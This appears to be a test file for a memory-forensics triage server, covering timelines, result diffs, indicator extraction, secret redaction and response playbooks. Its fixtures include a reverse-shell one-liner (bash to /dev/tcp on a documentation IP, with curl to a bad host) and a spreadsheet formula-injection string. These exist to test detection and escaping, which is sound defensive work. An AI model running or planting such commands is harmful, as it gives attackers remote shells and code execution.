import { afterAll, expect, test } from "bun:test";
import * as fc from "fast-check";
import { limits } from "../../../generated/limits";
import { cli, startServer } from "../../support/server";

const server = await startServer(["--toolsets", "triage"]);
afterAll(() => server.close());

const timeline = (results, more) => server.callAll("memory_build_timeline", { results, ...more });
const diff = (input) => server.callAll("memory_diff_results", input);
const playbook = (results) => server.callAll("memory_response_playbook", { results });
const iocs = async (...results) =>
  (await server.callAll("memory_extract_iocs", { results })).rows.map(({ type, value }) => `${type} ${value}`);
const at = (second) => new Date(1_700_000_000_000 + second * 1000).toISOString();

test("the timeline orders times across zones, spellings and nesting", async () => {
  const { rows, complete } = await timeline([
    {
      PID: 4,
      ImageFileName: "System",
      CreateTime: "2024-05-01T12:00:00+02:00",
      ExitTime: "N/A",
      Handles: 1714557600,
      __children: [{ PID: 8, CreateTime: "2024-05-01 10:00:00.000001 UTC", ExitTime: "1601-01-01T00:00:00Z" }],
    },
    { kind: "x", evidence: { create_time: "2024-05-01 09:00" } },
    { timestamp: 1714557601 },
  ]);
  expect(complete).toBe(true);
  expect(rows).toMatchObject([
    { time: "2024-05-01T09:00:00.000Z", field: "evidence.create_time", zone_assumed: true },
    { time: "2024-05-01T10:00:00.000Z", pid: 4, name: "System" },
    { time: "2024-05-01T10:00:00.000001Z", pid: 8 },
    { time: "2024-05-01T10:00:01.000Z" },
  ]);
});

test("ambiguous and impossible dates are reported, never guessed", async () => {
  const dates = ["01/02/2024 10:00", "1.2.2024 10:00", "2024-02-30T00:00:00Z", "2024-05-01", "2024-05-01 10:00 CST", 5];
  expect(await timeline(dates.map((time) => ({ time })))).toMatchObject({
    rows: [],
    complete: false,
    warnings: [expect.stringMatching(/6 ambiguous.*01\/02\/2024/)],
  });
  expect(await server.fail("memory_build_timeline", { results: [], since: "May" })).toContain("since");
});

test("results come in any shape, and a partial one makes the answer partial", async () => {
  const row = { time: at(0) };
  for (const shape of [row, [row], { rows: [row] }, JSON.stringify([{ findings: [row] }]), { result: { rows: [row] } }])
    expect(await timeline(shape)).toMatchObject({ complete: true, rows: [row] });
  for (const sign of [{ complete: false }, { next_cursor: "x:1" }, { total: 2 }])
    expect(await timeline({ rows: [row], ...sign })).toMatchObject({ complete: false, rows: [row] });
  const { result_id } = await timeline([row, { time: "01/02/2024" }]);
  expect(await timeline(undefined, { result_id })).toMatchObject({ complete: false, rows: [row] });
  expect((await timeline([{ result_id }, { time: at(1) }])).rows).toHaveLength(2);
  expect(await server.fail("memory_extract_iocs", {})).toContain("Pass results or result_id");
  expect(await server.fail("memory_extract_iocs", { result_id: "gone" })).toStartWith("not_found");
  const deep = JSON.parse(`${'{"a":'.repeat(300)}1${"}".repeat(300)}`);
  expect(await server.fail("memory_extract_iocs", { results: [deep] })).toContain("evidence_depth");
});

test("a source past the limits keeps the earliest events, and is refused a diff", async () => {
  const count = limits.timeline_events / 2 + 1;
  const { result_id } = await server.call("memory_build_timeline", {
    results: Array.from({ length: count }, (_, index) => ({ time: at(count - index) })),
  });
  const results = Array(4).fill({ result_id });
  const cut = await server.call("memory_build_timeline", { results, limit: 1 });
  expect(cut).toMatchObject({ complete: false, total: limits.timeline_events, rows: [{ time: at(1) }] });
  expect(cut.warnings[0]).toContain(`since: ${at(limits.timeline_events / 4)}`);
  expect((await timeline(undefined, { result_id, since: at(5), until: at(7) })).rows).toHaveLength(3);
  expect(await server.fail("memory_diff_results", { before: results, after: [] })).toContain("diff_rows");
});

test("indicators are found in columns and in text", async () => {
  const sha256 = "AB".repeat(32);
  expect(
    await iocs(
      { PID: 7, ForeignAddr: "203.0.113.9", ForeignPort: 443, LocalAddr: "0.0.0.0", LocalPort: 0, sha256 },
      { command_line: "curl 'https://Bad.example:8443/a?b=1' && bash -i >& /dev/tcp/198.51.100.2/9; ping c2.example" },
      { remote_address: "2001:DB8:0::1", summary: "Talks to 192.0.2.1:4444." },
    ),
  ).toEqual([
    ...["203.0.113.9", "198.51.100.2", "2001:db8::1", "192.0.2.1"].map((ip) => `ip ${ip}`),
    "url https://Bad.example:8443/a?b=1",
    "domain bad.example",
    "domain c2.example",
    `hash ${sha256.toLowerCase()}`,
    ...[443, 8443, 4444].map((port) => `port ${port}`),
    "pid 7",
  ]);
});

test("file names, versions and bytes are no indicators", async () => {
  const texts = [
    "kernel32.dll",
    "libc.so.6",
    "run.sh a.zip",
    "chcp.com 65001",
    "System.Net.WebClient",
    "C:\\a\\evil.com",
    "Chrome/120.1.0.0",
    "App, Version=4.0.0.0",
    "v1.2.3.4",
    "10.0.19041.1",
    "1.3.6.1.4.1",
    "C:\\App\\1.2.3.4\\a.exe",
    "999.1.1.1",
    "4d5a".repeat(16),
  ];
  const rows = [{ FileVersion: "6.1.7.1" }, { name: "evil.com" }, { name: "APP_VERSION", value: "1.2.3.4" }];
  expect(await iocs(...texts.map((text) => ({ text })), ...rows)).toEqual([]);
});

test("no indicator comes from a secret", async () => {
  const secret = "https://secret.example/192.0.2.77";
  expect(
    await iocs(
      { api_token: secret, credentials: { host: "192.0.2.77" } },
      { name: "DB_PASSWORD", value: secret },
      { Variable: "AUTH", Value: secret },
      { KEY: "TOKEN", VALUE: secret },
      { environment: [`SECRET=a ${secret}`], text: `password: ${secret}` },
      { args: ["tool", "--token", secret], command_line: `tool --password ${secret}` },
      { User: "a", nthash: "ab".repeat(16), Hash: "cd".repeat(16) },
      { url: "https://me:hunter2@a.example/?token=hunter2" },
    ),
  ).toEqual(["url https://a.example/?token=[redacted]", "domain a.example"]);
});

test("long and repetitive cells are searched quickly, and a cut one is reported", async () => {
  const results = ["a.", "1.", "http://", "[", "a=", "md5 ", '"a":', "-"].map((unit) => ({
    text: unit.repeat(20_000),
  }));
  expect(await server.call("memory_extract_iocs", { results })).toMatchObject({ complete: false, rows_read: 8 });
});

test("the diff pairs rows by identity, and counts duplicates", async () => {
  const before = [
    { PID: 1, a: 1, b: null },
    { PID: 2, a: 1 },
    { PID: 3 },
    { PID: 3 },
    { PID: 5, a: 1 },
    { PID: 5, a: 2 },
  ];
  const after = [{ PID: 3 }, { PID: 2, a: 2 }, { a: 1, PID: 1 }, { PID: 4 }, { PID: 5, a: 3 }];
  const answer = await diff({ before, after: { rows: after }, identity_fields: ["pid"] });
  expect(answer).toMatchObject({ added: 2, removed: 3, changed: 1, unchanged: 2 });
  expect(answer.rows).toContainEqual({ change: "changed", before: before[1], after: after[1], changed_fields: ["a"] });
  expect(answer.warnings[0]).toContain("several differing rows");
  expect(await server.fail("memory_diff_results", { before, after, identity_fields: ["pdi"] })).toContain('"pdi"');
  expect(await server.fail("memory_diff_results", { before })).toContain("after_result_id");
  const { result_id } = answer;
  expect(await diff({ before_result_id: result_id, after_result_id: result_id })).toMatchObject({
    unchanged: 6,
    rows: [],
  });
});

test("applying a diff to the earlier rows gives the later ones", async () => {
  const rows = fc.array(fc.record({ id: fc.nat(4), v: fc.nat(2) }));
  const sorted = (list) => list.flatMap((row) => (row ? `${row.id} ${row.v}` : [])).sort();
  const property = fc.asyncProperty(rows, rows, async (before, after) => {
    const changes = (await diff({ before, after, identity_fields: ["id"] })).rows;
    expect(sorted([...before, ...changes.map((row) => row.after)])).toEqual(
      sorted([...after, ...changes.map((row) => row.before)]),
    );
  });
  await fc.assert(property, { seed: 1, numRuns: 50 });
});

test("the playbook follows the findings, and repeats none of their text", async () => {
  const findings = [
    { kind: "hidden_process", severity: "high", pid: 66, name: "PLANTED", summary: "PLANTED", evidence: {} },
    { kind: "suspicious_command", severity: "low", pid: 77, summary: "", evidence: {} },
  ];
  const { rows, severity } = await playbook({ findings });
  expect(severity).toBe("high");
  expect([...new Set(rows.map(({ phase }) => phase))]).toEqual([
    "preservation",
    "validation",
    "containment",
    "reporting",
  ]);
  expect(rows.filter((row) => row.needs_approval).map(({ pids }) => pids)).toEqual([[66], [66]]);
  expect(JSON.stringify(rows)).not.toMatch(/PLANTED|block the remote/);
  expect((await playbook([])).rows.map(({ phase }) => phase)).toEqual(["preservation", "reporting"]);
  expect(await server.fail("memory_response_playbook", { results: [{ pid: 1 }] })).toContain("not findings");
});

test("formulas and escapes stay text", async () => {
  const results = [{ name: "=cmd|' /c calc'!A1\u001b[2J", time: at(0) }];
  expect((await timeline(results)).rows[0].name).toBe(results[0].name);
  const { stdout } = await cli(["memory_build_timeline", "--toolsets", "triage", "--results", JSON.stringify(results)]);
  expect(stdout).toContain("=cmd|");
  expect(stdout).not.toContain("\u001b");
});
